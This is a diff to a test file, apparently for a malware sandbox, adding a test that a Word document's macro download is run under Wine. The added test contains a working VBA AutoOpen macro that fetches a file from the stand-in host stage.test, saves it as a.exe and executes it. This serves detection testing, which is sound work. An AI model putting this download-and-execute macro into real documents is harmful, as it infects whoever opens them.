@@ -1,9 +1,11 @@
 """Pages and documents that are opened in the desktop image."""
 import base64
+import json
 
 import pytest
 
 import documents as made
+from appliance import PROGRAMS
 from lures import LURES, SCRIPT, check, prepare, serve
 from test_lab import bare_world, world  # noqa: F401
 
@@ -43,6 +45,25 @@ def test_a_lure_gives_its_chain(appliance, name):
 def test_the_verdict_says_what_was_not_seen(appliance, sample, options, verdict, caveat):
     run = appliance.detonate(sample if isinstance(sample, str) else appliance.file(*sample), *options)
     assert run.verdict == verdict and caveat in run.caveats(), run.summary
+
+
+@pytest.mark.any_engine
+def test_a_macros_download_is_fetched_and_run_under_wine(appliance, windows_image):
+    macro = """Sub AutoOpen()
+Set request = CreateObject("MSXML2.XMLHTTP")
+request.Open "GET", "http://stage.test/a.dat", False
+request.Send
+Set stream = CreateObject("ADODB.Stream")
+stream.Write request.responseBody
+stream.SaveToFile Environ("TEMP") & "\\a.exe", 2
+Shell Environ("TEMP") & "\\a.exe"
+End Sub"""
+    run = appliance.detonate(appliance.file("a.docm", made.word(macro=made.vba_project(macro))),
+                             *serve(appliance, {"stage.test/a.dat": (PROGRAMS / "payload.exe").read_bytes()}))
+    assert " commanded command command-1.vbs" in run.chain()
+    reports = [json.loads(path.read_text()) for path in run.folder.rglob("report.json")]
+    assert ("C:\\Users\\user\\AppData\\Local\\Temp\\a.exe".lower(), 42) in [
+        (process["exe"].lower(), process["exit"]) for report in reports for process in report["processes"]]
 
 
 @pytest.mark.any_engine
